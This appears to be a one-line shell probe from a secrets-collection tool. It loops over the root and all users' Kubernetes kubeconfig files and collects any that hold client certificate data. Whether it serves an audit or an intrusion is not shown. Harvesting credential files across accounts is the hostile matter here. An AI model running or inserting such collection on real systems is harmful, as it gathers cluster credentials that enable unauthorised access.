# uses: probes/secrets
for file in /root/.kube/config /home/*/.kube/config; do put_if_contains client-certificate-data "kubeconfig/$file" "$file"; done
